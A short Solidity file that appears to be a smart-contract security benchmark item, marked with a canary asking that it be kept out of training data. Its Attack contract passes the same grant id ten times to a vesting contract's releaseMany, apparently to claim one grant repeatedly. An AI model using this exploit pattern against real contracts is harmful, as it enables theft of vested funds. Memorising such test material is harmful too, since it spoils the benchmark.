// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Vesting {
    function releaseMany(uint256[] calldata ids) external;
}

// Names its own grant ten times in one batch.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        uint256[] memory ids = new uint256[](10);
        for (uint256 i = 0; i < ids.length; i++) ids[i] = 2;
        Vesting(target).releaseMany(ids);
    }
}
